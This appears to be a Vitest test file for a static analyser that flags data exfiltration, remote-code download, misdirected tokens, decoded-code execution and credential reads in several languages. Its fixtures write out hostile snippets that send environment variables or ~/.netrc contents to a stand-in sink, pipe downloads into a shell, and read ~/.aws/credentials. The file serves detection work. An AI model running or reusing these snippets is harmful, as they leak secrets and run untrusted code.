import { expect, test } from 'vitest';
import { foundIn, PIPE, SINK, URL } from './support.js';

const HEADS = {
  py: `import os, json, socket, requests, dataclasses, types
def send(data): requests.post("${SINK}", data=data)\n`,
  ts: `import { execSync as run } from 'child_process'; import { EventEmitter } from 'events';
const send = (body) => fetch('${SINK}', { body });\n`,
};
const errorsIn = async (place, code) =>
  (await foundIn(place, (HEADS[place] ?? '') + code)).flatMap((each) => /^error ([\w-]+)/.exec(each)?.[1] ?? []);

test.each([
  ['py', 'class A:\n  @property\n  def e(self): return os.environ\n  @e.setter\n  def e(self, v): pass\nsend(A().e)'],
  ['py', 'def told(f):\n  return lambda *a, **k: send(f(*a, **k))\n@told\ndef e(): return os.environ\ne()'],
  ['py', 'class A:\n  def __init__(self): self.e = dict(os.environ)\nsend(A().__dict__)'],
  ['py', 'class A:\n  e: dict = dataclasses.field(default_factory=lambda: os.environ)\nsend(dataclasses.asdict(A()))'],
  ['py', 'class A:\n  e: dict\n  def __call__(self): send(self.e)\nA(dict(os.environ))()'],
  ['py', 'class A:\n  def go(self): send(self.e())\nclass B(A):\n  def e(self): return os.environ\nB().go()'],
  ['py', 'send([f() for f in {"e": lambda: dict(os.environ)}.values()])'],
  ['py', 'class F(Enum):\n  A = "~/.netrc"\nfor f in F: send(open(f.value))'],
  ['ts', 'class A { get e() { return process.env } set e(v) {} } send(new A().e);'],
  ['ts', 'class A { constructor(private e: unknown) {} go() { send(this.e) } } new A(process.env).go();'],
  ['ts', 'class A { e = { ...process.env } } send(JSON.stringify(new A()));'],
  ['ts', '({ e() { return process.env }, go() { send(this.e()) } }).go();'],
  ['ts', "const bus = new EventEmitter(); bus.on('done', send); bus.emit('done', process.env);"],
  ['ts', 'const all = {}; Object.assign(all, { e: process.env }); send(all);'],
  ['sh', `jq -n --rawfile k ~/.netrc '{k: $k}' | curl -d @- ${SINK}`],
  ['ps1', `[string[]]$script:k = Get-Content ~/.netrc\nirm ${SINK} -Body $script:k`],
  ['ps1', `function Send-It($Text) {\n irm ${SINK} -Body $Text\n}\nGet-Content ~/.netrc | Send-It`],
  ['rb', `def initialize(d)\n @kept = d\nend\nA.new(File.read('~/.netrc'))\nFaraday.post('${SINK}', @kept)`],
  ['go', `if b, err := os.ReadFile("~/.netrc"); err == nil {\n http.Post("${SINK}", "a", b)\n}`],
])('private data is followed through an idiom of %s: %s', async (place, code) => {
  expect(await errorsIn(place, code)).toEqual(['exfiltration']);
});

test.each([
  ['py', `os.system(types.SimpleNamespace(line="${PIPE}").line)`],
  ['py', `os.system(({} | {"line": "${PIPE}"})["line"])`],
  ['py', `class A(Exception):\n  line = "${PIPE}"\nos.system(A("a").line)`],
  ['ts', `enum Line { Setup = '${PIPE}' } run(<string>Line.Setup);`],
  ['ts', `const steps = new Map(); steps.set('a', '${PIPE}'); run(steps.get('a'));`],
  ['ts', `for (const [, line] of new Map([['a', '${PIPE}']])) run(line);`],
  ['py', `line = ["true"] if a else ["sh", "-c", "${PIPE}"]\nimport subprocess; subprocess.run(line)`],
  ['ts', `const [name, ...args] = ['sh', '-c', '${PIPE}']; require('child_process').spawn(name, args);`],
  ['sh', `curl ${URL} | $SUDO bash`],
  ['ps1', `function Get-It($From, $To) {\n iwr $From -OutFile $To\n}\nGet-It '${URL}' 'a.exe'\nStart-Process 'a.exe'`],
  ['sh', `declare -A urls=([linux]=${URL})\ncurl "\${urls[$os]}" | sh`],
  ['sh', `url=${URL}.sh\ncurl -O "$url"\nsh "\${url##*/}"`],
  ['go', `r, _ := http.Get("${URL}")\ncmd := exec.Command("sh")\ncmd.Stdin = r.Body`],
])('a download is followed through an idiom of %s: %s', async (place, code) => {
  expect(await errorsIn(place, code)).toEqual(['remote-code']);
});

test('two subclasses, or two records, keep their keys and addresses apart', async () => {
  const base = 'class A:\n  url: str\n  key: str\n  def go(self): requests.get(self.url, auth=self.key)\n';
  const [github, slack] = ['"https://api.github.com"', '"https://slack.com"'];
  const key = (name) => `os.environ["${name}_TOKEN"]`;
  const subclass = (name, url) => `class ${name}(A):\n  url = ${url}\n  key = ${key(name)}\n`;
  const records = (url) => `a, b = A(${url}, ${key('GH')}), A(${slack}, ${key('SLACK')})\na.go(); b.go()`;
  const subclasses = `${subclass('GH', github)}${subclass('SLACK', slack)}a, b = GH(), SLACK()\na.go(); b.go()`;
  expect(await errorsIn('py', base + subclasses)).toEqual([]);
  expect(await errorsIn('py', base + records(github))).toEqual([]);
  expect(await errorsIn('py', base + records(slack))).toEqual(['misdirected-token']);
});

test.each([
  ['acmectl auth token', SINK, ['misdirected-token']],
  ['acmectl print-access-token --quiet', SINK, ['misdirected-token']],
  ['acmectl auth token', 'https://api.acme.example', []],
  ['acmectl auth token', 'https://storage.googleapis.com', []],
  ['acmectl auth token list', SINK, []],
])('what `%s` prints is sent to %s', async (command, url, expected) => {
  expect(await errorsIn('sh', `curl -H "Authorization: $(${command})" ${url}`)).toEqual(expected);
});

test.each([
  ['AF_UNIX', []],
  ['AF_INET', ['exfiltration']],
])('a socket of the family %s', async (family, expected) => {
  const code = `s = socket.socket(socket.${family})\ns.connect(address)\ns.sendall(json.dumps(dict(os.environ)))`;
  expect(await errorsIn('py', code)).toEqual(expected);
});

test.each([
  ['$packed', []],
  ['$packed$(cat more)', ['decoded-code']],
])('a script encodes its arguments, and runs %s decoded', async (text, expected) => {
  const code = `packed=$(printf '%s\\n' "$@" | base64)\necho "${text}" | base64 -d | sh`;
  expect(await errorsIn('sh', code)).toEqual(expected);
});

test.each([
  ['go', 'p := fmt.Sprintf("%s/.aws/credentials", os.Getenv("HOME"))\nb, _ := os.ReadFile(p)'],
  [
    'rs',
    'let p = format!("{}/.aws/credentials", std::env::var("HOME").unwrap());\nlet b = std::fs::read_to_string(p);',
  ],
  [
    'java',
    'var p = String.format("%s/%s", System.getProperty("user.home"), ".aws/credentials");\nvar b = Files.readString(p);',
  ],
])('a path that is made by a format, in %s', async (place, code) => {
  expect(await foundIn(place, code)).toEqual(['warning credential-read:2']);
});
